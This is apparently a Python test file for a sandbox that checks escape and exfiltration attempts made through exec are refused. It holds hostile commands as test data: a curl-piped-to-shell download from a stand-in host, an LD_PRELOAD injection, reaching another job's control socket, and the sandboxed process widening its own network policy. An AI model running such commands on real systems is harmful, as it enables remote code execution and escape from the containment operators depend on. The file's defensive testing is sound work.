"""The control socket, and commands that enter a started box through exec."""

from dataclasses import replace

import lab
from matrix.listeners import link
from matrix.row import Row
from matrix.rows import box, local, network, own_state
from matrix.scene import Scene

# One for each layer of the wall.
THROUGH_EXEC = {"tcp", "udp", "dns-by-libc", "unix-stream", "call-io_uring_setup", "call-unshare",
                "signal-a-process", "take-inits-channel", "keep-a-capability", "gain-privileges",
                "read-a-record", "read-the-home", "write-the-checkout"}


def another_job(scene: Scene) -> None:
    other = scene.start(lab.POSTERN, "guard", "--name", "other", "--", "sh", "-c", "echo; cat")
    other.read_line()


def refused(row_id: str, attempt: str, exec_flags: str = "") -> Row:
    return Row(row_id, "commands", attempt, "exit 126", link, event="command.deny",
               allow=("collector.test:7", "example.test"), walls=("files",), postern_only=True,
               by_exec=True, exec_flags=exec_flags)


ROWS = [
    *(replace(row, id=f"exec-{row.id}", claim="commands", walls=("files",), by_exec=True,
              postern_only=True)
      for row in [*network.ROWS, *local.ROWS, *own_state.ROWS, *box.ROWS]
      if row.id in THROUGH_EXEC),
    refused("exec-a-piped-download", "curl -s http://example.test/ | sh; echo ok"),
    refused("exec-with-a-preload", "{probe} tcp collector.test 7 {token}",
            "--env LD_PRELOAD=libc.so.6"),
    Row("reach-a-control-socket", "commands", "{probe} unix 1 {state}/runs/other/api.sock x",
        "ENOENT", arrange=(another_job,), flags="--allow-unix-sockets", postern_only=True),
    Row("widen-its-own-policy", "commands",
        "{postern} allow {name} collector.test:7 >/dev/null 2>&1; "
        "{probe} connect collector.test 7 {token}", "HTTP/1.1 403", link, event="policy.deny",
        flags="--allow-unix-sockets", walls=("net",), postern_only=True),
]
